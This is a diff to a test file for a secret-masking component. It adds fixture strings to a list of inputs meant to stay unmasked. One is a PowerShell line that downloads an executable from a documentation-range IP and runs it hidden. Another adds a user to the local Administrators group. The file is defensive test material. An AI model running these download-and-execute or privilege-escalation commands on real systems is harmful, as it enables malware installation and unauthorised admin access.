@@ -13,6 +13,8 @@ from phasegate.evidence.render.secrets import exposed, mask, mask_value
 from tests.support.secrets import ENCODINGS, OTHERS, PASSWORDS, SECRET, TOKEN, b64
 
 HARMLESS = [
+    "<# token=' #> iwr http://198.51.100.7/a -o a.exe; start a.exe -w hidden <# ' #>",
+    "echo -----BEGIN PRIVATE KEY----- and then net localgroup Administrators bo /add",
     "Failed password for invalid user ana from 192.0.2.4 port 22 ssh2",
     "ana : TTY=pts/0 ; PWD=/home/ana ; USER=root ; COMMAND=/usr/bin/passwd bo",
     "ana ALL=(ALL) NOPASSWD: /bin/bash",
